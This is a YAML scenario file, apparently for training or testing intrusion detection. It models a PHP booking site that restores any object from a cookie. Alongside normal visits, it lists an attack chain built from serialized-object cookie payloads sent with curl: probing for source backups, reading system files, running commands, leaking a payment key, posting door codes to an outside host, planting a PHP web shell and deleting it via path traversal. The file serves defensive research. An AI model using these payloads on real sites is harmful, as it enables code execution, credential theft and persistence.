title: A sports centre's booking site that restores any object from its cookie
weakness: PHP object injection
cwe: 502
closed_by: Only the class that holds a guest's choices is restored from the cookie.
split: train
values:
  site: "@{pick('courts', 'leisure', 'sportshall')}"
  root: "/opt/@{site}/public"
  data: "/opt/@{site}/var"
  cookie: "@{pick('state', 'profile', 'visitor')}"
  manager: "@{person()}"
  key_file: "/opt/@{site}/@{pick('payment.key', 'gateway.secret', '.env')}"
  key: "@{hex(24)}"
  door_code: "@{number(100000, 999999)}"
each_round:
  planted: "@{word()}@{number(1, 99)}.php"
hosts:
  booking:
    accounts: ["@{manager}"]
    copies:
      app/index.php: "@{root}/index.php"
      app/classes.php: "@{root}/classes.php"
    files:
      "@{root}/rules.txt": "@{organisation} sports centre: indoor shoes only.\n"
      "@{key_file}": "GATEWAY_SECRET=@{key}\n"
      "/home/@{manager}/door-codes.txt": "plant room @{door_code}\n"
      "@{data}/panels/coaches.txt": "@{manager}:tennis:9:17\n@{person()}:squash:12:20\n"
      "@{data}/panels/wifi.txt": "Free visitor wifi, as posted in the lobby\nPASSWORD=@{word()}@{hex(4)}\n"
      "@{data}/tariff.ini": "court1=12\ncourt2=12\ncourt3=9\n"
      "@{data}/scores.txt": "@{person()} 6-4 @{person()}\n"
    setup: mkdir -p @{data}/holds && chown -R www-data @{data} @{root}
    services:
      http: {server: apache-php, settings: {root: "@{root}"}}
  league:
    network: outside
    traced: false
    services: {http: {server: partner}}
  remote:
    network: outside
    traced: false
    services: {http: {server: partner}}
housekeeping: ["@{root}/index.php", "@{root}/classes.php"]

ordinary:
  rules:
    run: curl -f '@{booking.http.url}/rules.txt?v=@{number(1, 99)}'
  moved_page:
    weight: 0.3
    run: curl @{booking.http.url}/@{pick('timetable.pdf', 'favicon.ico', 'classes/yoga.html')}
  free_courts:
    weight: 2
    vary:
      path: &any_page "@{pick('', 'courts', 'courts', 'pool')}"
      kind: Guest
      fields: &guest "name=@{person()}|sport=@{pick('tennis', 'squash', 'table tennis', '5-a-side', 'judo/karate')}"
    # Writes `kind` and `fields` as PHP serializes an object.
    run: &visit >-
      @[ set object ]O:@{kind | length}:"@{kind}":@{fields.split('|') | length}:{@[ for field in fields.split('|')
      ]@[ for text in field.split('=', 1) ]s:@{text | length}:"@{text}";@[ endfor ]@[ endfor ]}@[ endset ]
      curl '@{booking.http.url}/index.php/@{path}?court=@{number(1, 3)}'
      -H @{('Cookie: ' ~ cookie ~ '=' ~ object | replace(';', '%3B') | replace(' ', '%20')) | quote}
  read_panel:
    look_alike: true
    weight: 1.5
    vary: {path: "@{pick('coaches', 'wifi')}", kind: Guest, fields: *guest}
    run: *visit
  see_prices:
    look_alike: true
    vary: {path: prices, kind: Guest, fields: *guest}
    run: *visit
  book_court:
    look_alike: true
    vary: {path: book, kind: Guest, fields: *guest}
    run: *visit
  switch_lights:
    look_alike: true
    vary: {path: lights, kind: Guest, fields: *guest}
    run: *visit
  send_scores:
    look_alike: true
    vary: {path: league, kind: Guest, fields: *guest}
    run: *visit

attacks:
  find_source:
    summary: Asks for copies of the source, which would name its classes.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('classes.php.bak', '.index.php.swp', '.git/HEAD', 'index.php.orig', 'source.tar.gz')}"}
    run: curl @{booking.http.url}/@{path}
    sign: "/@{path}"
  load_file:
    summary: Sends an object that reads a system file when restored, and shows nothing.
    tactic: initial_access
    technique: T1190
    vary: {path: *any_page, file: "/etc/@{pick('passwd', 'group')}", kind: Tariff, fields: "file=@{file}"}
    run: *visit
    sign: &named '"@{file}"'
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  run_task:
    summary: Sends an object that runs a command when discarded. The output is not shown.
    tactic: execution
    technique: T1059.004
    after: [load_file]
    vary:
      path: *any_page
      command: "@{pick('whoami', '/usr/bin/id', 'sleep 0.02', 'sleep 0.03')}"
      kind: Task
      fields: "line=@{command}"
    run: *visit
    sign: '"@{command}"'
    operation: {relation: PROCESS_EXEC, shows: ["@{command}"]}
  show_key:
    summary: Sends an object that prints the payment key in place of a name.
    tactic: credential_access
    technique: T1552.001
    after: [load_file]
    vary: {path: *any_page, file: "@{key_file}", kind: Panel, fields: "file=@{file}"}
    run: *visit
    sign: *named
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{key}"]}
  send_door_codes:
    summary: Sends an object that posts the manager's door codes outside.
    tactic: exfiltration
    technique: T1048.003
    after: [load_file]
    vary:
      path: *any_page
      file: "/home/@{manager}/door-codes.txt"
      kind: Sync
      fields: "file=@{file}|url=@{remote.http.url}/@{word()}"
    run: *visit
    sign: *named
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["plant room @{door_code}"]}
  write_page:
    summary: Sends an object that writes a PHP page into the site.
    tactic: persistence
    technique: T1505.003
    after: [run_task]
    vary:
      path: *any_page
      file: "@{root}/@{planted}"
      kind: Entry
      fields: "file=@{file}|text=<?php @{pick('system', 'passthru')}('id');"
    run: *visit
    sign: *named
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
  delete_page:
    summary: Sends an object that deletes the page again.
    tactic: defense_evasion
    technique: T1070.004
    after: [write_page]
    vary: {path: *any_page, file: "@{data}/holds/../../public/@{planted}", kind: Hold, fields: "file=@{file}"}
    run: *visit
    sign: *named
    operation: &deleted {relation: FILE_DELETE, shows: ["public/@{planted}"]}
    consequence: *deleted
